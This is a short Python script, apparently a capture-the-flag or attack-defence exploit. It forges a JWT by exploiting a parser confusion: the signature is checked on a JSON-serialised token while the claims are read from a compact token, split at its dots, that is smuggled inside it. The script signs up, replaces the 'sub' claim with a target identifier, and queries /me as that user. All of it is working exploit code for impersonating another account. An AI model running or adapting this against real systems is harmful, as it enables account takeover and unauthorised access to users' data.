"""The signature is checked on a token read as JSON, and the claims come from the same token split at its dots."""

import base64
import json
import sys

from speakers import Speaker

job = json.load(sys.stdin)
speaker = Speaker(job["host"], job["port"])
speaker.sign_up()
header, payload, signature = speaker.token.split(".")
claims = json.loads(base64.urlsafe_b64decode(payload + "==")) | {"sub": job["hint"]}
other = base64.urlsafe_b64encode(json.dumps(claims).encode()).decode().rstrip("=")
both = {f"  {header}.{other}.": "", "protected": header, "payload": payload, "signature": signature}
speaker.headers["Authorization"] = f"Bearer {json.dumps(both)}"
print(speaker.send("GET", "/me").text)
